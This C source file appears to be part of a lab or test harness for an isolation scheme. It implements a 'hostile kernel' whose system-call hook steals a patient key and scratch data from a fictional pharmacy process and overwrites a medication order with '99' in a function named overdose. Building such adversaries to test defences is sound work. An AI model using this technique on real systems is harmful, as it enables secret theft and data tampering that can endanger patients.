// SPDX-License-Identifier: GPL-2.0-only
/* Part 1: a hostile kernel that takes more than the pharmacy's system calls mean to share. */
#include "hooks.h"
#include "loot.h"

PARAMETER(patient_key);
PARAMETER(scratch);
PARAMETER(order);

#define KEY_SIZE 16

static void take(unsigned long va)
{
	char key[KEY_SIZE];

	if (!copy_from_user(key, (void __user *)va, sizeof(key)))
		hand_in(key, sizeof(key));
}

static void overdose(void)
{
	if (copy_to_user((void __user *)order, "99", 3))
		pr_info("attack: the order is closed\n");
}

static bool before_call(struct pt_regs *regs)
{
	static unsigned long last_call;

	if (regs->a7 == __NR_write && (regs->a1 & PAGE_MASK) == (patient_key & PAGE_MASK))
		take(patient_key);
	if (regs->a7 == __NR_sched_yield && last_call == __NR_write)
		take(scratch);
	if (regs->a7 == __NR_sched_yield && last_call == __NR_read)
		overdose();
	last_call = regs->a7;
	return false;
}

HOOKS(.before_call = before_call);
